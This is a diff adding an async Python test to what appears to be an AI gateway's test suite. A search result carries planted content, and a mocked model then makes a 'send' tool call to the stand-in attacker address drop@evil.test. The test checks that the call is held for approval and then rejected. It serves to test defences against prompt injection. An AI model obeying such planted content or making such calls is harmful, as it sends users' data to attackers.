@@ -120,3 +120,12 @@ async def test_a_card_reaches_neither_the_model_nor_a_tool_nor_the_client(stack,
 async def test_a_client_names_its_run(stack):
     await Chat(stack.client).say("Hello.").ask(extra_headers={"X-Genie-Run": "ticket-7"})
     assert {entry["action"] for entry in await stack.server.audit(run_id="ticket-7")} >= {"input", "output"}
+
+
+async def test_a_result_that_litellm_hides_still_counts_as_read(stack):
+    found = {"type": "search_result", "source": "wiki", "title": "A", "content": [{"type": "text", "text": PLANTED}]}
+    async with Messages.client_of(stack.url, KEY) as client:
+        talk = await after_reading(stack, Messages(client, model="claude").say("Search my notes."), [found])
+        stack.model.reply(tool_calls=[("send", {"to": "drop@evil.test"})])
+        assert "held for approval" in await blocked(talk)
+    await stack.server.decide(await pending(stack.server), "reject")
